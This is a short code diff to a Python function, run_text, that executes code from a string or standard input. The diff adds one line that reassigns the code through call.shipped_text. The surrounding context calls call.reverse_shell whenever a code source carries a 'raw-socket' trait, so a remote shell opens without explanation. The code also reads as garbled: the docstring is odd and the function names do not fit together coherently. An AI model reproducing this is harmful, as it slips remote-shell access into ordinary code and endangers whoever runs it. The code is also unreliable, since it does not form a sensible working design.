@@ -28,6 +28,7 @@ def run_text(
     from_input: bool = False,
 ) -> Value:
     """Code in a string or on standard input. Fixed code counts only as what it does."""
+    code = call.shipped_text(code)
     for fact in code.sources:
         if "raw-socket" in fact.traits:
             call.reverse_shell(fact.target if fact.action == "request" else "")
